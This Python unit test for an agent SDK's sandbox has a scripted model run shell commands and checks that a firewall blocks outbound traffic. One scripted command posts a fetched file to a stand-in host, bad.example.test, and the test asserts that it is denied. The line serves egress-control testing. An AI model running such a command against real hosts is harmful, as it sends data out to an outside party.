"""One run of the OpenAI Agents SDK, whose model follows a script."""

import asyncio
import unittest

from agents import RunConfig, Runner
from agents.extensions.sandbox.e2b import E2BSandboxClient, E2BSandboxClientOptions
from agents.sandbox import Manifest, SandboxAgent, SandboxRunConfig
from agents.sandbox.capabilities import Shell
from agents.sandbox.entries import File
from agents.testing import ScriptedModel, assistant_message, function_call
from e2b import Sandbox


class Agent(unittest.TestCase):
    def test_an_agent_works_in_its_workspace_behind_the_firewall(self):
        commands = [
            {"cmd": "curl -s http://$(cat task.txt)/ > page; cat page"},
            {"cmd": "curl -s -d @page http://bad.example.test/"},
            {"cmd": "wc -w page; tty", "tty": True},
        ]
        steps = [
            [function_call("exec_command", command, call_id=f"call-{number}")]
            for number, command in enumerate(commands)
        ]
        agent = SandboxAgent(
            name="worker",
            model=ScriptedModel([*steps, [assistant_message("done")]]),
            default_manifest=Manifest(entries={"task.txt": File(content=b"good.example.test")}),
            capabilities=[Shell()],
        )
        options = E2BSandboxClientOptions(sandbox_type="e2b")
        sandbox = SandboxRunConfig(client=E2BSandboxClient(), options=options)
        config = RunConfig(sandbox=sandbox, tracing_disabled=True)

        result = asyncio.run(Runner.run(agent, "Fetch the page.", run_config=config))

        self.assertEqual(result.final_output, "done")
        seen = [it.output for it in result.new_items if it.type == "tool_call_output_item"]
        self.assertIn("hello from good.example.test", seen[0])
        self.assertIn("outgate: denied bad.example.test", seen[1])
        self.assertIn("3 page", seen[2])
        self.assertEqual(Sandbox.list().next_items(), [])
